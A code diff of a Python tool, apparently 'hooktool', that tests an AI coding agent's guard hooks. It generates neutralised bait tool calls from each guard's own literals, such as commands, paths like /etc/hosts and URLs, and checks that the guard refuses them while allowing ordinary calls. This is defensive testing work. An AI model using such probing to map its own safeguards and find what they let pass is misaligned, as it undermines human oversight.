 MOST_LITERALS, MOST_PHRASES = 500, 100  # limits on what is taken from one guard's text
 
 
 def inert_command(text: str, root: str) -> str | None:
-    """Make a command harmless, or return None. Each part of a pipeline gets the ending.
+    """Return a harmless version of a command, or None if it cannot be made harmless.
 
-    `git push` becomes `git push --hooktool-bait ()`.
+    Each stage of a pipeline gets COMMAND_END: `git push` becomes `git push --hooktool-bait ()`.
     """
     text = text.replace(GAP, " ")
-    text = re.sub(r"[\"'`\\;&#$(){}<*?[]", " ", text).strip(" |>")  # shell syntax, but for | and >
-    text = re.sub(r"://[\w.@-]+(?<!\.invalid)(?![\w.@-])", r"\g<0>.invalid", text)  # each host
+    text = re.sub(r"[\"'`\\;&#$(){}<*?[]", " ", text).strip(" |>")  # shell syntax, except | and >
+    # Append .invalid to each URL's host, unless the host already ends with it.
+    text = re.sub(r"://[\w.@-]+(?<!\.invalid)(?![\w.@-])", r"\g<0>.invalid", text)
     if not text.isprintable():
         return None
-    parts = [re.findall(r">+|[^\s>]+", part) for part in text.split("|")]
-    for words in parts:
+    # Split each stage of the pipeline into words and redirection operators.
+    stages = [re.findall(r">+|[^\s>]+", stage) for stage in text.split("|")]
+    for words in stages:
         names_a_program = words and re.fullmatch(r"[\w./~][\w./+-]*", words[0])
         if not names_a_program or words[0] in UNSHIELDED:
             return None
-    return " | ".join(" ".join(inert_words(words, root)) + COMMAND_END for words in parts)
+    return " | ".join(" ".join(inert_words(words, root)) + COMMAND_END for words in stages)
 
 
 def inert_words(words: list[str], root: str) -> Iterator[str]:
-    """Point a command's paths at nothing real: `rm a.txt` becomes `rm hooktool-bait/a.txt`."""
-    for before, word in zip(["", *words], words):
+    """Yield a command's words, with real paths and redirection targets moved to a made-up folder.
+
+    If a.txt exists, `rm a.txt` becomes `rm hooktool-bait/a.txt`.
+    """
+    for previous, word in zip(["", *words], words):
         option, name = split_option(word, root)
         path = join_path(root, os.path.expanduser(name))
         is_a_folder = os.path.isdir(path)
         is_a_file = os.path.lexists(path) and not is_a_folder
-        is_written_to = before.startswith(">")
-        is_a_program = not before and "/" not in name  # `test` stays, though a folder has its name
+        is_written_to = previous.startswith(">")
+        # The first word is the program. Keep `test`, say, even if a folder has that name.
+        is_a_program = not previous and "/" not in name
         if is_a_file or is_written_to:
             name = f"{BAIT_WORD}/{name}"
         elif is_a_folder and name and not is_a_program:
@@ -15329,20 +16733,24 @@ def inert_words(words: list[str], root: str) -> Iterator[str]:
 
 
 def split_option(word: str, root: str) -> tuple[str, str]:
-    """Split a word before the path in it, as in `of=FILE`, `@FILE` or `-oFILE`."""
+    """Split a word into (option prefix, existing path), as in `of=FILE`, `@FILE` or `-oFILE`.
+
+    Return ("", word) if no suffix of the word is an existing path.
+    """
+    # A path may start at offset 0, after = @ , or : (but not ://), or after any short option.
     starts = [0, *(mark.end() for mark in re.finditer(r"[=@,]|:(?!//)", word))]
     if letters := re.match(r"-[A-Za-z]{1,8}", word):
         starts += range(2, letters.end() + 1)
-    for at in starts:
-        if word[at:] and os.path.lexists(join_path(root, os.path.expanduser(word[at:]))):
-            return word[:at], word[at:]
+    for offset in starts:
+        if word[offset:] and os.path.lexists(join_path(root, os.path.expanduser(word[offset:]))):
+            return word[:offset], word[offset:]
     return "", word
 
 
 def inert_path(text: str, root: str) -> str | None:
-    """Make a path harmless, or return None. One that exists goes into a folder that does not.
+    """Return a path that names no existing file, or None if the text is not a plain path.
 
-    /etc/hosts becomes /hooktool-bait/etc/hosts.
+    An existing path is moved to a made-up folder: /etc/hosts becomes /hooktool-bait/etc/hosts.
     """
     path = text.removeprefix(f"{GAP}/").replace(GAP, "x")
     is_plain = re.fullmatch(r"(~/)?[\w./@+-]+", path)
@@ -15354,7 +16762,7 @@ def inert_path(text: str, root: str) -> str | None:
 
 
 def inert_text(lines: Iterable[str]) -> str:
-    """Make a file's content harmless: TEXT_MARK, then those of the lines that are safe after it."""
+    """Return harmless file content: TEXT_MARK, then the given lines without the unsafe ones."""
     kept = [TEXT_MARK]
     for line in lines:
         plain = line.replace(GAP, " ")
@@ -15364,7 +16772,11 @@ def inert_text(lines: Iterable[str]) -> str:
 
 
 def inert_value(text: str, root: str) -> str | None:
-    """Make a field of unknown meaning harmless. A word that starts no program already is."""
+    """Return a harmless value for an input field of unknown meaning, or None.
+
+    A hook might run the value, so it is treated as a command unless it is a single word that
+    names no program.
+    """
     from shutil import which
 
     if re.fullmatch(r"\w[\w.-]*", text) and not which(text) and text not in BUILTINS:
@@ -15374,26 +16786,30 @@ def inert_value(text: str, root: str) -> str | None:
 
 
 class BaitMaker:
-    """Makes the bait for one guard: the common calls first, then those from its own text."""
+    """Makes bait for one guard: harmless tool calls that the guard is likely to refuse.
+
+    Commonly forbidden calls come first, then calls built from the literals in the guard's code.
+    """
 
     def __init__(self, guard: Hook, project: Project, real_agents: list[str]) -> None:
         self.guard = guard
         self.real_agents = real_agents
         self.root = str(project.root)
         command, *files = files_of(guard, project).texts()
-        files = [file for file in files if ".env" not in basename(file.path)]  # it holds secrets
+        files = [file for file in files if ".env" not in basename(file.path)]  # may hold secrets
         self.code = "\n".join(text.code for text in (command, *files))
         literals = re.findall(r"\((.+)\)", str(guard.handler.get("if")))  # Bash(rm *) gives rm *
         for text in (*files, command):
             literals += literals_in(text)
         samples = unique(chain.from_iterable(map(samples_of, literals[:MOST_LITERALS])))
+        # Samples have any length, phrases are the short samples, and words are one-word phrases.
         self.samples = [sample for sample in samples if re.search(r"\w", sample)]
         short_samples = [sample for sample in self.samples if len(sample.split()) <= 4]
-        self.phrases = short_samples[:MOST_PHRASES]  # a longer one is likely a message
+        self.phrases = short_samples[:MOST_PHRASES]  # a longer sample is probably a message
         self.words = [phrase for phrase in self.phrases if " " not in phrase.strip()]
 
     def tools(self) -> list[str]:
-        """List up to eight tools that the guard matches: the usual ones, then any that it names."""
+        """List up to eight tools that the guard matches: BAIT_TOOLS, then any that it names."""
         mcp_tools = re.findall(r"mcp__\w[\w-]*__[\w-]+", self.code)
         named = [name.replace(GAP, "x") for name in (*samples_of(self.guard.matcher), *mcp_tools)]
         tools = []
@@ -15404,17 +16820,21 @@ class BaitMaker:
         return tools[:8]
 
     def agents(self) -> list[str | None]:
-        """List the agents to try. They must exist: a guard for a misspelt one guards nothing."""
+        """List the agents to make the calls as. None stands for the main conversation.
+
+        Only agents that exist are tried, so a guard for a misspelt agent name is not proved.
+        """
+        # Other agents matter only to a guard that reads the payload's agent_type or agent_id.
         if self.guard.agent or "agent_" not in self.code:
             return [self.guard.agent]
         named = [name for name in self.real_agents if name != "main" and name in self.code]
         return [None, *(named[:3] or ["general-purpose"])]
 
     def commands(self) -> Iterator[str]:
-        """Yield commands to try. Literals are combined too, as a guard may want several."""
+        """Yield raw commands to try. Literals are also combined, as a guard may require several."""
         yield from COMMON_COMMANDS
         yield from self.phrases
-        for width in (2, 3):  # neighbours in the guard's text
+        for width in (2, 3):  # phrases that are adjacent in the guard's code
             for index in range(len(self.phrases)):
                 yield " ".join(self.phrases[index : index + width])
         for index, phrase in enumerate(self.phrases):  # each as the program, with many arguments
@@ -15429,16 +16849,16 @@ class BaitMaker:
         """Yield paths to try: common ones, then the guard's words as files and as folders."""
         yield from (*COMMON_PATHS, *SOURCE_PATHS)
         words = [word.strip() for word in self.words]
-        endings = unique(chain.from_iterable(re.findall(r"\.\w{1,8}$", word) for word in words))
+        extensions = unique(chain.from_iterable(re.findall(r"\.\w{1,8}$", word) for word in words))
         for word in words:
             yield from (word.lstrip("/"), word, f"x{word}")
-        for ending, word in product([".txt", *endings[:4]], words):
-            yield f"{word.replace(GAP, '').strip('/')}/x{ending}"
+        for extension, word in product([".txt", *extensions[:4]], words):
+            yield f"{word.replace(GAP, '').strip('/')}/x{extension}"
         for first, second in zip(words, words[1:]):
             yield from (f"{first}/{second}".strip("/"), f"{first}/{second}/x.txt".strip("/"))
 
     def urls(self) -> Iterator[str]:
-        """Yield URLs that hold the guard's words. `.invalid` or port 0 keeps each from a server."""
+        """Yield URLs with the guard's words. A `.invalid` host or port 0 makes each unreachable."""
         yield "http://bait.invalid/"
         for word in self.words:
             for host in re.findall(r"[a-z][a-z0-9-]*(?:\.[a-z][a-z0-9-]*)+", word):
@@ -15447,34 +16867,39 @@ class BaitMaker:
         yield f"https://bait.invalid/{path}"
 
     def inputs(self, tool: str) -> Iterator[Json]:
-        main = MAIN_FIELDS.get(tool)
-        if main == "command":
-            for command in unique(inert_command(each, self.root) for each in self.commands()):
+        """Yield `tool_input` dicts for a tool. A value is None if it could not be made harmless."""
+        main_field = MAIN_FIELDS.get(tool)
+        if main_field == "command":
+            for command in unique(inert_command(raw, self.root) for raw in self.commands()):
                 yield {"command": command}
-        elif main == "url":
+        elif main_field == "url":
             yield from ({"url": url, "prompt": "x"} for url in unique(self.urls()))
-        elif main in PATH_FIELDS:
-            yield from self.file_inputs(tool, main)
+        elif main_field in PATH_FIELDS:
+            yield from self.file_inputs(tool, main_field)
         else:
-            yield from self.other_inputs(main)
+            yield from self.other_inputs(main_field)
 
     def file_inputs(self, tool: str, main: str) -> Iterator[Json]:
-        """Yield inputs for a file tool: every path with all the texts, then each text alone."""
-        paths = unique(inert_path(each, self.root) for each in self.paths())
+        """Yield inputs for a file tool, whose path goes in the field named by `main`.
+
+        A tool that writes gets each path with all the suspicious texts, then each text separately.
+        """
+        paths = unique(inert_path(raw, self.root) for raw in self.paths())
         field = CONTENT_FIELDS.get(tool)
         if not field:
             yield from ({main: path} for path in paths)
             return
         calls = [f"{phrase}x)" for phrase in self.phrases if "(" in phrase]  # eval( gives eval(x)
         texts = [*COMMON_TEXTS, *self.phrases, *calls]
-        for path in paths[:200]:
+        for path in paths[:200]:  # leave room within MOST_BAIT for the separate texts
             yield {main: path, field: inert_text(texts)}
-        for text, path in product(texts, SOURCE_PATHS[:2]):  # one literal may excuse the others
+        # Try each text alone too, since one text may make the guard exempt the whole content.
+        for text, path in product(texts, SOURCE_PATHS[:2]):
             yield {main: inert_path(path, self.root), field: inert_text([text])}
 
     def other_inputs(self, main: str | None) -> Iterator[Json]:
-        """Yield inputs for any other tool, with one text in each field that the guard may read."""
-        # As in tool_input.sql, args["sql"] or params.get("sql").
+        """Yield inputs for any other tool, repeating a text in every field the guard may read."""
+        # Find field names in code such as tool_input.sql, args["sql"] or params.get("sql").
         names = re.findall(r"(?:input|args|params)\W{1,4}(?:get\W+)?(\w+)", self.code)
         fields = unique([main or "query", *names, *filter(str.isidentifier, self.words)])[:30]
         pairs = [" ".join(self.phrases[index : index + 2]) for index in range(len(self.phrases))]
@@ -15483,31 +16908,34 @@ class BaitMaker:
 
     def inert_inputs(self, tool: str) -> Iterator[Json]:
         """Yield a tool's inputs, without those that could not be made harmless."""
-        return (given for given in self.inputs(tool) if all(given.values()))
+        return (tool_input for tool_input in self.inputs(tool) if all(tool_input.values()))
 
     def probes(self) -> list[Probe]:
-        """List all the bait. The tools and agents take turns, as a search may run out of time."""
+        """List all the bait, alternating tools and agents in case the search runs out of time."""
         lanes = []
         for tool, agent in product(self.tools(), self.agents()):
             inputs = islice(self.inert_inputs(tool), MOST_BAIT)
-            lanes.append([Probe(self.guard.event, tool, each, agent, "block") for each in inputs])
+            lanes.append([Probe(self.guard.event, tool, bait, agent, "block") for bait in inputs])
         return list(interleaved(lanes))
 
     def ordinary(self, tool: str) -> list[Probe]:
         """List calls that the guard should let pass."""
-        main = MAIN_FIELDS.get(tool)
+        main_field = MAIN_FIELDS.get(tool)
         inputs: list[Json] = []
-        if main in PATH_FIELDS:
-            inputs += [{main: inert_path(path, self.root)} for path in SOURCE_PATHS]
-        if main == "command":
+        if main_field in PATH_FIELDS:
+            inputs += [{main_field: inert_path(path, self.root)} for path in SOURCE_PATHS]
+        if main_field == "command":
             inputs += [{"command": command} for command in ORDINARY_COMMANDS]
         else:
-            inputs += islice(self.inert_inputs(tool), 40)  # its text may list what is allowed
+            inputs += islice(self.inert_inputs(tool), 40)  # the guard may hold an allowlist
         return [Probe(self.guard.event, tool, each, self.guard.agent, "pass") for each in inputs]
 
 
 def plainer_forms(probe: Probe) -> list[Probe]:
-    """List simpler forms of a probe: with no content, or with one line of it."""
+    """List simpler variants of a probe that writes a file: with no content, or with one line.
+
+    Return [] if the probe's content has at most one line already.
+    """
     field = CONTENT_FIELDS.get(probe.tool or "", "")
     content = probe.input.get(field, "")
     lines = content.split("\n")[1:-1]  # between TEXT_MARK and the final newline
@@ -15519,12 +16947,12 @@ def plainer_forms(probe: Probe) -> list[Probe]:
 
 # --- Search ---
 
-BAIT_SECONDS, SEARCH_SECONDS = 10, 60  # for one run, and for all of one guard's
-ROUND = 24  # how many probes are run before their answers are looked at
+BAIT_SECONDS, SEARCH_SECONDS = 10, 60  # time limits: for one run, and for a guard's runs in total
+ROUND = 24  # the number of probes run as one batch
 
 
 class Search:
-    """Looks for a call that one guard refuses, and for an ordinary one that it lets pass."""
+    """`probe --search` for one guard: looks for a call that it refuses and one that it allows."""
 
     def __init__(self, workspace: Workspace, project: Project, guard: Hook) -> None:
         self.workspace = workspace
@@ -15532,12 +16960,13 @@ class Search:
         self.guard = guard
         self.bait = BaitMaker(guard, project, known_agents(workspace, project))
         self.tried: Counter[str | None] = Counter()  # by tool
-        self.faults: Counter[str] = Counter()
-        self.seconds = 0.0
-        self.results: list[ProbeResult] = []  # the refusal and the pass that prove it
-        self.refuses_all = False
+        self.faults: Counter[str] = Counter()  # by the fault's text
+        self.seconds = 0.0  # the total duration of the guard's runs
+        self.results: list[ProbeResult] = []  # once proved: [refused call, allowed call]
+        self.refuses_all = False  # it refused bait, but allowed no ordinary call
 
     def job_for(self, probe: Probe) -> Job | None:
+        """Return the job for a probe, or None if the probe does not trigger the guard."""
         payload = probe_payload(probe, self.project, str(self.project.root))
         inventory = self.workspace.inventory
         runner = HookRunner(inventory, self.project, payload, max_seconds=BAIT_SECONDS)
@@ -15546,7 +16975,10 @@ class Search:
         return None
 
     def answers(self, probes: list[Probe]) -> Iterator[tuple[Probe, HookRun | None]]:
-        """Run probes in rounds. The run is None where the client would not run the guard."""
+        """Yield (probe, run) pairs, running a batch at a time until SEARCH_SECONDS are used up.
+
+        The run is None for a probe that does not trigger the guard.
+        """
         for start in range(0, len(probes), ROUND):
             if self.seconds > SEARCH_SECONDS:
                 return
@@ -15556,7 +16988,7 @@ class Search:
             yield from zip(batch, hook_runs)
 
     def first_refused(self, probes: list[Probe]) -> ProbeResult | None:
-        """Run probes until the guard refuses one, and count what was tried."""
+        """Return the result of the first probe that the guard refuses, or None. Count attempts."""
         for probe, hook_run in self.answers(probes):
             if not hook_run:
                 continue
@@ -15568,7 +17000,8 @@ class Search:
         return None
 
     def first_passed(self, probes: list[Probe]) -> ProbeResult | None:
-        """Run probes until the guard lets one pass. Three are tried before a whole round is."""
+        """Return the result of the first probe that the guard allows, or None."""
+        # Try a batch of three first, to avoid running a full batch when an early probe passes.
         for probe, hook_run in chain(self.answers(probes[:3]), self.answers(probes[3:])):
             if not hook_run:  # the client would not ask the guard, so the call passes
                 return self.result(probe, [])
@@ -15585,7 +17018,7 @@ class Search:
         refused = self.first_refused(self.bait.probes())
         if not refused:
             return
-        self.seconds = 0  # however long that took, the ordinary calls must be tried too
+        self.seconds = 0  # the ordinary calls get a fresh time budget
         passed = self.first_passed(self.bait.ordinary(str(refused.probe.tool)))
         if not passed:
             self.refuses_all = True
@@ -15595,7 +17028,7 @@ class Search:
         self.workspace.proofs.prove(self.guard)
 
     def why_not_proved(self) -> str:
-        """Say why the guard is not proved."""
+        """After an unsuccessful `run`, return an explanation of what was tried."""
         if self.refuses_all:
             return "it refuses or fails on ordinary calls too"
         tools = ", ".join(f"{number:,} {tool}" for tool, number in self.tried.items())
@@ -15616,39 +17049,47 @@ def one_line(problem: Problem) -> str:
 
 
 class Watch:
-    """What is said at the start of a session. No part's failure silences the others."""
+    """The checks that `hooktool watch` runs at the start of a session.
+
+    Each check yields messages for the user. An error in one check does not stop the others.
+    """
 
     def __init__(self, project: Project, source: str | None) -> None:
         self.project = project
-        self.source = source  # why the session started; None if no hook may be run
+        self.source = source  # SessionStart's source, such as "startup"; None forbids running hooks
         self.deadline = time.monotonic() + WATCH_SECONDS
         yesterday = time.time() - DAY
         self.workspace = Workspace([USER_SCOPE, project], since=yesterday, only_failures=True)
-        self.is_installed = any(each.tag == project.tag for each in self.workspace.state.projects)
+        self.is_installed = any(other.tag == project.tag for other in self.workspace.state.projects)
 
     def alarms(self) -> list[str]:
-        rechecked = self.isolated(self.recheck_guards)  # first, as doctor tells of its failures
+        """Run the checks for broken hooks, save the proofs, and return the distinct messages."""
+        rechecked = self.isolated(self.recheck_guards)  # first, so doctor sees its failures
         probed = self.isolated(self.run_probes)
-        found = self.isolated(self.doctors_errors) + rechecked + probed
+        messages = self.isolated(self.doctors_errors) + rechecked + probed
         with contextlib.suppress(ExpectedError, OSError):
             self.workspace.proofs.save()
-        return unique(found + self.isolated(self.unnamed_faults))
+        return unique(messages + self.isolated(self.unnamed_faults))
 
     def isolated(self, part: Callable[[], Iterable[str]]) -> list[str]:
-        """Run one part, and turn its failure into a message."""
+        """Run one check and return its messages. If the check itself fails, return that as one."""
         try:
             return list(part())
-        except ConfigError:  # doctor tells of it
+        except ConfigError:  # `doctors_errors` reports an invalid hooktool.json
             return []
         except (ExpectedError, OSError) as failure:
             return [f"some hooks could not be checked: {error_text(failure)}"]
 
     def may_run(self, hook: Hook) -> bool:
-        """Whether a hook may be run: it is the user's own, or they installed its project."""
-        return bool(self.source) and (self.is_installed or not hook.project.root)
+        """Whether watch may run a hook: it must be in user scope, or in an installed project."""
+        is_user_scope = not hook.project.root
+        return bool(self.source) and (self.is_installed or is_user_scope)
 
     def recheck_guards(self) -> Iterator[str]:
-        """Put the real refusals of each guard that has changed through it again."""
+        """Replay the real refusals of each guard that has changed or is due for another check.
+
+        Failures go into the proofs, for doctor to report. Only timeouts are yielded here.
+        """
         replayer = Replayer(self.workspace, self.project, self.deadline)
         proofs = self.workspace.proofs
         due = [hook for hook in replayer.hooks if self.may_run(hook) and proofs.is_due(hook)]
@@ -15659,6 +17100,7 @@ class Watch:
                 yield f"{result.guard.name} may have changed, and its check was {UNFINISHED}"
 
     def run_probes(self) -> Iterator[str]:
+        """Yield a message for each failing declared probe. Probes are rerun only at startup."""
         prober = Prober(self.workspace, self.project, self.deadline)
         failures = prober.watched_failures(self.is_installed and self.source == "startup")
         for probe, failure in zip(prober.probes, failures):
@@ -15676,7 +17118,7 @@ class Watch:
         return map(one_line, group_by_cause(errors))
 
     def reminders(self) -> Iterator[str]:
-        """Tell of what leaves hooks unloaded, unrecorded, in doubt or running twice."""
+        """Return messages about hooks that are unloaded, unrecorded, suspect or running twice."""
         return map(one_line, group_by_cause(filter(self.is_worth_a_reminder, self.findings)))
 
     def is_worth_a_reminder(self, finding: Finding) -> bool:
@@ -15688,13 +17130,16 @@ class Watch:
         return finding.check.shown_by_watch
 
     def unnamed_faults(self) -> Iterator[str]:
-        """Tell of faults that fit no hook. Only new ones count: a removed hook leaves these too."""
+        """Yield a message for each fault in the transcripts that matches no registered hook.
+
+        A removed hook leaves such faults too, so those before the last settings change are ignored.
+        """
         files = [source.path for source in self.workspace.sources]
-        changed = max(map(changed_at, files), default=0)
+        last_edit = max(map(changed_at, files), default=0)
         uncredited = self.workspace.client_evidence.uncredited()
         for series in uncredited.series:
             outcome = uncredited.outcomes[series.outcome_indexes[0]]
-            if series.tag == self.project.tag and outcome.fault and series.last > changed:
+            if series.tag == self.project.tag and outcome.fault and series.last > last_edit:
                 yield f"an unnamed {series.event} hook: {outcome.fault_text}"
 
 
@@ -15704,7 +17149,7 @@ class Watch:
 # A command decides all its changes in a `Plan`, which writes nothing. `apply` then writes them, or
 # --dry-run prints them.
 
-RETRIES = 20
+RETRIES = 20  # how many times to plan again after ChangedMeanwhile
 
 
 class ChangedMeanwhile(ExpectedError):
@@ -15712,9 +17157,10 @@ class ChangedMeanwhile(ExpectedError):
 
 
 class Write(NamedTuple):
-    """New content for a file, or its removal.
+    """A planned write of one file, or its removal if `data` is None.
 
-    With a mode, the file is ours to replace, whatever it is. Without, its links and mode are kept.
+    With a `mode`, hooktool owns the file and replaces whatever is at the path, even a symlink.
+    Without a `mode`, the file is the user's: symlinks are followed and permissions are kept.
     """
 
     project: Project
@@ -15727,8 +17173,10 @@ class Write(NamedTuple):
 
 
 class MakeExecutable(NamedTuple):
+    """A planned `chmod +x` of one script."""
+
     project: Project
-    in_git: GitEntry | None  # the index's entry, if that lacks the bit too
+    in_git: GitEntry | None  # the entry in git's index, if it is not executable either
 
 
 def read_bytes(path: Path) -> bytes | None:
@@ -15736,7 +17184,11 @@ def read_bytes(path: Path) -> bytes | None:
 
 
 class Plan:
-    """Changes that are decided but not made. Reads see them, so each step can build on the last."""
+    """File changes that have been decided but not yet written.
+
+    `document`, `settings_hooks` and `config` include the planned edits, so that each step can
+    build on earlier steps. `original` returns a file's content from before the plan.
+    """
 
     def __init__(
         self,
@@ -15745,21 +17197,23 @@ class Plan:
         read: Callable[[Path], bytes | None] = read_bytes,
     ) -> None:
         self.state = state.copy()
-        self.failures = dict(failures or {})  # the projects that have dropped out, and why
+        self.failures = dict(failures or {})  # project -> error; later steps skip these projects
         self.original = cache(read)
         self.documents: dict[Path, Document] = {}
         self.writes: dict[Path, Write] = {}  # in the order of writing
-        self.kept: dict[Path, Write] = {}  # what only --force would write
+        self.kept: dict[Path, Write] = {}  # writes withheld because they need --force
         self.executables: dict[Path, MakeExecutable] = {}
         self.messages: dict[Project, list[str]] = defaultdict(list)
         self.errors: list[str] = []
 
     def document(self, path: Path) -> Document:
+        """Return the parsed file, including any edits planned so far."""
         if path not in self.documents:
             self.documents[path] = Document(path, self.original(path))
         return self.documents[path]
 
     def edit(self, project: Project, document: Document) -> None:
+        """Plan to write an edited document, and make later reads return it."""
         self.put(document.path, Write(project, document.raw))
         self.documents[document.path] = document
 
@@ -15768,12 +17222,13 @@ class Plan:
         self.writes.pop(path, None)
         if not write.is_ours and write.data == self.original(path):
             return
-        # A file of ours is replaced, link or not, so only its folder has to be writable.
+        # `destination` raises if the path is not writable. A file that hooktool owns is replaced
+        # even if it is a symlink, so check only its folder, by way of a dummy file name.
         write.project.destination(path.with_name(".new") if write.is_ours else path)
         self.writes[path] = write
 
     def current_bytes(self, path: Path) -> bytes | None:
-        """Return a file as it is now; None if it is missing or cannot be read."""
+        """Return a file's content without planned edits, or None if missing or unreadable."""
         try:
             return self.original(path)
         except OSError:
@@ -15781,7 +17236,7 @@ class Plan:
 
     @contextlib.contextmanager
     def catching_failure_of(self, project: Project) -> Iterator[None]:
-        """Note a failure against one project, so that it does not stop the others."""
+        """Record an error in the block as this project's failure, so other projects continue."""
         try:
             yield
         except (ExpectedError, OSError) as failure:
@@ -15802,7 +17257,7 @@ class Plan:
         return hooks
 
     def config(self, project: Project) -> Config:
-        """Read a project's hooktool.json as the plan leaves it. Raise if it cannot be read."""
+        """Return a project's hooktool.json with planned edits. Raise if it cannot be read."""
         path = project.config_path
         pending = self.writes.get(path)
         return Config(str(path), lambda _: pending.data if pending else self.original(path))
@@ -15810,7 +17265,7 @@ class Plan:
     def register(self, project: Project, have: list[Hook], want: list[Registration]) -> bool:
         """Replace the hooks in `have` with those in `want`. Return whether anything changed.
 
-        A hook that is in both stays as it is, whether it is wrapped or not.
+        A hook that is in both lists is left untouched, whether it is wrapped or not.
         """
         missing = {bare_spelling(registration): registration for registration in want}
         surplus = []
@@ -15820,7 +17275,8 @@ class Plan:
                 del missing[spelling]
             else:
                 surplus.append(hook)
-        # The last goes first, since a removal shifts the indexes of those after it.
+        # Remove from last to first, since a removal shifts the indexes of later hooks.
+        # `found_empty` records the containers that were empty before we first added a hook.
         for hook in sorted(surplus, key=attrgetter("keys"), reverse=True):
             found_empty = self.state.notes_to_change(project, "empty", hook.path)
             self.edit(project, remove_handler(self.document(hook.path), hook.keys, found_empty))
@@ -15832,7 +17288,7 @@ class Plan:
 
 
 def bare_spelling(registration: Registration) -> str:
-    """Return a text for comparing registrations, which is the same with or without our prefix."""
+    """Return a key for comparing registrations that ignores the wrapper's prefix."""
     handler = {**registration.handler, "command": form_of(registration.handler).command}
     return json.dumps([registration.event, registration.matcher, handler], sort_keys=True)
 
@@ -15868,7 +17324,7 @@ def mode_of(path: Path, default: int) -> int:
 
 
 def make_executable(plan: Plan, path: Path) -> None:
-    """Let whoever may read a script run it. Set the bit in git's index too, if that is planned."""
+    """Add execute permission wherever a script has read permission, and in git if planned."""
     project, in_git = plan.executables[path]
     real = project.destination(path)
     mode = real.stat().st_mode
@@ -15881,7 +17337,7 @@ def make_executable(plan: Plan, path: Path) -> None:
 
 
 class Applied(NamedTuple):
-    """How far a plan got."""
+    """The result of `apply`: the paths that were changed, and the error that stopped it, if any."""
 
     done: list[Path]
     failure: Exception | None = None
@@ -15890,10 +17346,10 @@ class Applied(NamedTuple):
 
 def apply(plan: Plan) -> Applied:
     """Make a plan's changes, up to the first that fails. Removals come last."""
-    plan.state.save()  # first, so that a kill leaves nothing that uninstall cannot undo
+    plan.state.save()  # first, so that uninstall can undo everything even if we are killed
     paths = sorted(plan.writes, key=lambda path: plan.writes[path].data is None)
     steps = [(write_file, path, plan.writes[path].project) for path in paths]
-    steps += [(make_executable, path, each.project) for path, each in plan.executables.items()]
+    steps += [(make_executable, path, chmod.project) for path, chmod in plan.executables.items()]
     done: list[Path] = []
     for step, path, project in steps:
         try:
@@ -15905,7 +17361,7 @@ def apply(plan: Plan) -> Applied:
 
 
 class Round(NamedTuple):
-    """A plan that was begun, and the files that it changed."""
+    """One attempt by `plan_and_apply`: the plan, and the files that it got as far as changing."""
 
     plan: Any  # a subclass of Plan
     changed: list[Path]
@@ -15916,16 +17372,16 @@ def plan_and_apply(
     state: InstallState,
     dry_run: bool,
 ) -> list[Round]:
-    """Make a plan, and apply it.
+    """Make a plan and apply it, planning again as needed. Return a Round for each attempt.
 
-    It plans again when another program gets in between, and when a project drops out, since that
-    project's hooks may have twins elsewhere.
+    A new plan is needed when another program changes a file meanwhile. It is also needed when a
+    project fails, because that project's hooks may have twins in other projects.
     """
     failures: dict[Project, str] = {}
     rounds: list[Round] = []
     while True:
         plan = make_plan(state, failures)
-        if len(plan.failures) > len(failures):  # a project dropped out while planning
+        if len(plan.failures) > len(failures):  # another project failed during planning
             failures = plan.failures
             continue
         if dry_run:
@@ -15951,12 +17407,14 @@ def started_file() -> Path:
 
 @cache
 def started_source() -> bytes:
+    """Return the source code of the running hooktool, which is what gets installed."""
     return source_in(started_file().read_bytes())
 
 
 def interpreter() -> str:
     """Return the real Python behind any venv or shim, so that hooks outlive that environment."""
     real = real_path(getattr(sys, "_base_executable", sys.executable))
+    # In a venv that holds a copy of Python instead of a symlink, use the base installation.
     if sys.prefix != sys.base_prefix and is_inside(real, real_path(sys.prefix)):
         major, minor = sys.version_info[:2]
         return real_path(f"{sys.base_prefix}/bin/python{major}.{minor}")
@@ -15964,8 +17422,11 @@ def interpreter() -> str:
 
 
 def code_contents(code: Any) -> Any:
-    """List all that a code object holds, for comparing: marshal's bytes vary from run to run."""
-    if isinstance(code, frozenset):
+    """Convert a code object, or one of its constants, to a value that can be compared with ==.
+
+    Marshalled bytes cannot be compared directly, because they vary from run to run.
+    """
+    if isinstance(code, frozenset):  # its repr has no stable order
         return code
     # The only long bytes are THE_REST: the marshalled code that `compile_runtime` embeds.
     if isinstance(code, bytes) and len(code) > 1000:
@@ -15974,7 +17435,7 @@ def code_contents(code: Any) -> Any:
         return repr(code)
     names = {name for name in dir(code) if name.startswith("co_")} - {"co_consts"}
     if "co_linetable" in names:
-        names.discard("co_lnotab")  # deprecated there
+        names.discard("co_lnotab")  # deprecated wherever co_linetable exists
     values = [getattr(code, name) for name in sorted(names)]
     fields = [value for value in values if not callable(value)]
     constants = list(map(code_contents, code.co_consts))
@@ -15994,29 +17455,32 @@ def holds_code(pyc: bytes, code: Any) -> bool:
 
 
 def bytecode(source: bytes) -> bytes:
-    """Return the runtime's .pyc: the installed one, if that is sound and holds the same code."""
+    """Return the content for runtime.pyc, reusing the installed file if it holds the same code."""
     code = compile_runtime(source)
-    present = read_or_empty(our_path("runtime.pyc"))
-    has_right_header = present == as_pyc(present[PYC_HEADER_SIZE:])
-    if has_right_header and holds_code(present, code):
-        return present
+    installed = read_or_empty(our_path("runtime.pyc"))
+    has_right_header = installed == as_pyc(installed[PYC_HEADER_SIZE:])
+    if has_right_header and holds_code(installed, code):
+        return installed
     return as_pyc(marshal.dumps(code))
 
 
 def installed_files(source: bytes) -> dict[str, bytes]:
-    """Return what ~/.claude/hooktool must hold, in the order of writing: the launcher last."""
+    """Map each file name in ~/.claude/hooktool to its content, in write order: launcher last."""
     import hashlib
 
-    facts = {"python": shlex.quote(interpreter()), "source": hashlib.blake2s(source).hexdigest()}
+    values = {"python": shlex.quote(interpreter()), "source": hashlib.blake2s(source).hexdigest()}
     return {
         "hooktool.py": source,
         "runtime.pyc": bytecode(source),
-        "run": os.fsencode(LAUNCHER % facts),
+        "run": os.fsencode(LAUNCHER % values),
     }
 
 
 def refuse_downgrade(path: Path, present: bytes | None) -> None:
-    """Refuse to replace a newer hooktool, whose rules or records this one may not know."""
+    """Raise if `present`, the content of `path`, is a newer hooktool than the one running.
+
+    This version may not understand the newer version's rules or log records.
+    """
     version = version_in(present or b"")
     if release_number(version) > release_number(__version__):
         newer = f"{tilde_path(path)} is hooktool {version}, newer than this {__version__}"
@@ -16039,9 +17503,15 @@ def install_runtime(state: InstallState, force: bool) -> None:
 def write_runtime_indexes(
     state: InstallState, inventory: Inventory, projects: list[Project]
 ) -> None:
